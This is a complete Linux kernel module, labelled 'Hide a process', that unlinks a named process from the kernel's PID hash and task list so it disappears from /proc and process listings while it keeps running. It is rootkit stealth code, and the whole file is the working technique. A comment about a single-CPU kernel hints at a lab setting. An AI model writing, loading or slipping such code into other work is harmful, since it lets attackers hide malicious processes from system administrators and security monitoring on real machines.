// SPDX-License-Identifier: GPL-2.0-only
/* Takes a process out of /proc and of the list of tasks, as a rootkit does. It runs on. */
#include <linux/module.h>
#include <linux/rculist.h>
#include <linux/sched/signal.h>

static char *name = "";
module_param(name, charp, 0);

static int __init start(void)
{
	struct task_struct *task;
	int result = -ESRCH;

	/* This kernel has one CPU, and tasklist_lock is not exported. */
	preempt_disable();
	for_each_process(task) {
		if (strcmp(task->comm, name))
			continue;
		/* Its end unlinks it again, so each link is left fit for that. */
		hlist_del_init(&task->pid_links[PIDTYPE_TGID]);
		hlist_add_fake(&task->pid_links[PIDTYPE_TGID]);
		list_del_init(&task->tasks);
		result = 0;
		break;
	}
	preempt_enable();
	return result;
}
module_init(start);

MODULE_DESCRIPTION("Hide a process");
MODULE_LICENSE("GPL");
